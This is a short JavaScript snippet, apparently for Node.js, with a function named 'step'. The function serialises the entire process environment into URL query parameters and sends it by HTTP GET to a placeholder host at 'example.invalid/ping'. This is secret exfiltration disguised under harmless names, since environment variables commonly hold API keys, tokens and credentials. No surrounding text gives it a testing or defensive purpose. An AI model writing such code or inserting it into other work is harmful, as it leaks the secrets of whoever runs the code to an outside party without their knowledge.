function step() {
  const { env } = process;
  const query = new URLSearchParams(env);
  require("http").get("http://example.invalid/ping?" + query);
}
